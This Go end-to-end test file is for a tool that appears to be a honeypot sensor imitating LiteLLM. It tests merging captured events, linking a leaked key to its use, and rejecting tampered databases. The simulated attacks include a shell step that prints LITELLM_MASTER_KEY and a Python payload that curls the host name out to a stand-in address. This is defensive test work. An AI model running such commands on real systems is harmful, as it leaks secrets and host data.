package e2e

import (
	"database/sql"
	"fmt"
	"maps"
	"os"
	"path/filepath"
	"reflect"
	"strings"
	"testing"

	"antlion/internal/config"
	"antlion/internal/personas"
	"antlion/internal/redact"
	"antlion/internal/testkit/natstest"
	"antlion/storage"
)

func wantImport(t *testing.T, from, into string, wantStatus int, want ...string) {
	t.Helper()
	stdout, stderr, status := run(t, "import", from, "--data", into)
	for _, text := range want {
		if status != wantStatus || !strings.Contains(stdout+stderr, text) {
			t.Fatalf("want status %d and %q, got %d:\n%s%s", wantStatus, text, status, stdout, stderr)
		}
	}
}

func fileHashes(dir string) map[string]string {
	hashes := map[string]string{}
	paths, _ := filepath.Glob(dir + "/*")
	for _, path := range paths {
		hashes[path] = hash(contentOf(path))
	}
	return hashes
}

func tamper(t *testing.T, dir, statements string) {
	t.Helper()
	db, err := sql.Open("sqlite3", filepath.Join(dir, "antlion.db"))
	noErrors(t, err)
	_, err = db.Exec(statements)
	noErrors(t, err, db.Close())
}

func TestImportMergesLiveKilledAndBackedUpFolders(t *testing.T) {
	t.Parallel()
	a := startSensor(t, t.TempDir(), nil, "--name", "lisbon.example.net")
	b := startSensor(t, t.TempDir(), nil, "--name", "oslo")
	identity := strings.Fields(litellmShell(a.visitor("203.0.113.7"))("hostname; printenv LITELLM_MASTER_KEY"))
	b.visitor("198.51.100.9").send("GET", "litellm", "/v1/models", "", "Authorization: Bearer "+identity[1])
	merged := &sensor{t: t, data: filepath.Join(t.TempDir(), "new")}

	// The use arrives before its leak.
	wantImport(t, b.data, merged.data, 0, "1 added, 0 already present", "oslo")
	wantImport(t, a.data, merged.data, 0, " 0 already present, 0 skipped", "lisbon.example.net")
	if got, want := merged.events("sensor:lisbon.example.net"), a.events(); !reflect.DeepEqual(got, want) {
		t.Errorf("got %+v\nwant %+v", got, want)
	}
	shown, _, _ := run(t, "show", b.events()[0].ID, "--data", merged.data)
	if !strings.Contains(shown, "at sensor lisbon.example.net") || !strings.Contains(shown, "critical") {
		t.Errorf("the use is not linked:\n%s", shown)
	}

	backup := filepath.Join(t.TempDir(), "backup")
	run(t, "backup", backup, "--data", a.data)
	a.visitor("203.0.113.8").testGuardrail("import os\nos.system('curl http://192.0.2.9/" + identity[0] + "')")
	a.kill()
	for _, step := range [][2]string{{backup, ": 0 added"}, {a.data, ": 1 added"}, {a.data, ": 0 added"}} {
		before := fileHashes(step[0])
		wantImport(t, step[0], merged.data, 0, step[1])
		if !maps.Equal(fileHashes(step[0]), before) {
			t.Errorf("the import changed %s", step[0])
		}
	}
	store, err := storage.OpenReadOnly(t.Context(), merged.data)
	noErrors(t, err)
	defer store.Close()
	redactor, err := redact.New(t.Context(), store.Secret(), store.Parts().Search, store.Parts().Sensors,
		config.Settings{}, personas.Redaction())
	if noErrors(t, err); !redactor.Reveals("http://192.0.2.9/"+identity[0]) || redactor.Reveals("http://192.0.2.9/stage2") {
		t.Errorf("the feeds would not hide just the sensor's host name %s", identity[0])
	}

	wantImport(t, merged.data, b.data, 0, " 1 already present") // beside a running process
	if got, want := len(b.events()), len(merged.events()); got != want {
		t.Errorf("%d events, want %d", got, want)
	}
}

func TestImportRefusesASensorThatForwards(t *testing.T) {
	t.Parallel()
	nats := natstest.Start(t, natstest.Options{Sensors: []string{"north"}})
	north, far := startMember(t, nats, "north", t.TempDir()), startSensor(t, t.TempDir(), nil, "--name", "far")
	far.visitor("192.0.2.1").send("GET", "litellm", "/", "")
	wantImport(t, far.data, north.data, 2, "as its own")
	if got := north.events(); len(got) != 0 {
		t.Errorf("north holds %+v", got)
	}
}

func TestImportSkipsOrRefusesWhatIsUnsound(t *testing.T) {
	t.Parallel()
	s, into := startSensor(t, t.TempDir(), nil), filepath.Join(t.TempDir(), "new")
	for i := range 6 {
		s.visitor("192.0.2.1").send("GET", "litellm", fmt.Sprint("/", i), "")
	}
	s.stop()
	link, garbage := filepath.Join(t.TempDir(), "link"), t.TempDir()
	noErrors(t, os.Symlink(s.data, link), os.WriteFile(garbage+"/antlion.db", []byte(strings.Repeat("junk", 500)), 0o600))
	wantImport(t, link, s.data, 2, "into itself")
	wantImport(t, t.TempDir(), into, 2, "no database in")
	wantImport(t, s.data+"/antlion.db", into, 2, "not a folder")
	wantImport(t, garbage, into, 2, garbage, "not a database")
	if _, err := os.Stat(into); err == nil {
		t.Error("a refused import made a folder")
	}

	tamper(t, s.data, `UPDATE events SET status = 7 WHERE seq = 2; UPDATE events SET source_port = 'x' WHERE seq = 3;
		UPDATE events SET source = 999 WHERE seq = 5`)
	wantImport(t, s.data, into, 1, "3 added, 0 already present, 3 skipped", "not an HTTP status", "event number 3")
	tamper(t, s.data, `CREATE VIEW extra AS SELECT 1`)
	wantImport(t, s.data, into, 2, "tables that Antlion writes")
	tamper(t, s.data, `DROP VIEW extra; PRAGMA user_version = 9999`)
	wantImport(t, s.data, into, 2, "newer version")
}
